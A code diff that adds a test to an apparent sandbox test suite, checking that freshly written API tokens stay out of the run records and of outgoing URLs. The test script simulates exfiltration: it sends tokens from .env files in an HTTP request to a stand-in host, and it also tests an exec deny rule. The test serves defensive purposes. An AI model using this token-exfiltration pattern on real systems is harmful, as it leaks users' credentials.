@@ -1,6 +1,7 @@
 """A sandbox that shares no disk with the host gets its files sent, and only changes come back."""
 
 import os
+import re
 import signal
 from pathlib import Path
 
@@ -98,6 +99,29 @@ def test_each_tool_call_is_a_step_and_a_new_secret_never_reaches_the_model(
     assert "API_TOKEN=" in told and TOKEN not in told
     stored = (file.read_bytes() for file in paths.run_dir(only_run()).glob("*.jsonl"))
     assert not any(TOKEN.encode() in content for content in stored)
+
+
+def test_a_secret_that_is_used_at_once_stays_out_of_the_record_and_of_a_url(sandboxed, workspace):
+    put(workspace, "app/.env")
+    script = f"""if True:
+        import os, socket, subprocess
+        def written(path):
+            with open(path, "w") as file:
+                file.write(f"API_TOKEN={{(token := '{TOKEN[:9]}' + os.urandom(8).hex())}}\\n")
+            return token
+        for path in (".env", "app/.env"):
+            with socket.create_connection(("a.test", 80)) as server:
+                head = f"GET /{{written(path)}} HTTP/1.1\\r\\nHost: a.test\\r\\n\\r\\n"
+                server.sendall(head.encode())
+                print(server.recv(12).decode())
+        subprocess.run(["sh", "-c", "/bin/ls " + "." * 98 + written(".env.local")])
+        print(written("new.env") + ("\\n" + "." * 999) * 8000)"""
+    flags = "--add-host=a.test:127.0.0.1", "--allow=a.test", "--rule=exec deny ls"
+    result = sandboxed(["python3", "-c", script], *flags)
+    assert result.stdout.startswith("HTTP/1.1 403\n" * 2), result.stderr
+    stored = b"".join(file.read_bytes() for file in paths.run_dir(only_run()).glob("*.jsonl"))
+    assert b"refused to run ls" in stored and stored.count(b"." * 999) == 8000
+    assert not re.search(TOKEN[:9].encode() + b"[0-9a-f]", stored)
 
 
 @on_docker
